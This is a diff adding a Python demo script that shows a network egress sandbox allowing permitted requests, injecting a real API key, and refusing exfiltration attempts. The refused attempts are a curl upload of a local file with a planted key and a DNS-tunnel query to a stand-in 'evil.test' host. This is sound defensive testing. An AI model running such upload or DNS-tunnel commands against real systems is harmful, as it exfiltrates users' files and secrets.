@@ -1,0 +1,81 @@
+"""Real curl and dig behind the fence, against local servers that record what reaches them."""
+
+import sys
+import textwrap
+
+from world import Origin, Request, World, isolate
+
+REAL_KEY = "sk-real-made-up-for-this-demo"
+POLICY = """\
+credentials:
+  api: {hosts: [api.example.test], env: API_KEY}
+allow:
+  - GET docs.example.test
+  - POST api.example.test/v1/**
+"""
+
+
+def styled(code: str, text: str) -> str:
+    return f"\033[{code}m{text}\033[0m" if sys.stdout.isatty() else text
+
+
+def show(text: str) -> None:
+    print(textwrap.indent(text.strip("\n"), "    "))
+
+
+def answer(request: Request) -> None:
+    request.read_body()
+    request.reply(b"Welcome to the docs.\n" if request.method == "GET" else b'{"answer": 42}\n')
+
+
+class Demo:
+    def __init__(self, world: World) -> None:
+        self.world = world
+        self.origin: Origin = world.origin("api.example.test", "docs.example.test", handler=answer)
+        world.host("c2VjcmV0.tunnel.evil.test")
+        world.env["API_KEY"] = REAL_KEY
+        world.write("notes.txt", "The launch is on Friday.\n")
+
+    def scene(self, title: str, command: str) -> list[str]:
+        """Runs a command behind a new fence. Gives, and shows, what arrived outside."""
+        self.origin.requests.clear()
+        self.world.resolver.questions.clear()
+        print(styled("1", f"\n{title}"))
+        show(styled("36", f"$ {command}"))
+        run = self.world.run(POLICY, command, "--audit", "audit.jsonl")
+        show(run.stdout)
+        show(styled("2", "\n".join(line for line in run.stderr.splitlines() if "last hash" not in line)))
+        requests = [f"{request.method} {request.header('Host')}{request.target}, key {request.header('X-Api-Key')}, "
+                    f"{len(request.body)} bytes" for request in self.origin.requests]
+        names = sorted(set(self.world.resolver.questions))
+        show(styled("33", f"The origin received:   {'; '.join(requests) or 'nothing'}"))
+        show(styled("33", f"The resolver received: {', '.join(names) or 'nothing'}"))
+        return requests + names
+
+
+def main() -> int:
+    isolate()
+    with World() as world:
+        demo = Demo(world)
+        print(f"Each command runs under `outgate run` with this policy. Outside, API_KEY is {REAL_KEY}.\n")
+        show(POLICY)
+        read = demo.scene("1. An allowed read passes.", "curl -sS https://docs.example.test/guide")
+        call = demo.scene("2. The sandbox holds a placeholder, and the origin gets the real key.",
+                          'echo $API_KEY; curl -sS -H "X-Api-Key: $API_KEY" -d hello https://api.example.test/v1/ask')
+        planted = demo.scene("3. An upload to the same allowed host, with a planted key, is refused.",
+                             "curl -sS -H 'X-Api-Key: sk-planted' --data-binary @notes.txt "
+                             "https://api.example.test/v1/files")
+        tunnel = demo.scene("4. A DNS tunnel gets nothing out, whichever server it asks.",
+                            "dig TXT c2VjcmV0.tunnel.evil.test @192.0.2.53 | grep -o 'status: [A-Z]*'")
+
+        print(styled("1", "\nThe audit log has every attempt. These were refused:"))
+        for record in world.run(POLICY, "true", "--audit", "audit.jsonl").log.select(verdict="deny"):
+            show(f"{record['time']}  {record['kind']:4}  {record['reason']:18}  {record['host']}{record.get('path', '')}")
+
+    as_promised = bool(read) and any(REAL_KEY in line for line in call) and not planted and not tunnel
+    print("\nAllowed work passed, and nothing else left." if as_promised else "\nThat is NOT what should have happened.")
+    return 0 if as_promised else 1
+
+
+if __name__ == "__main__":
+    sys.exit(main())
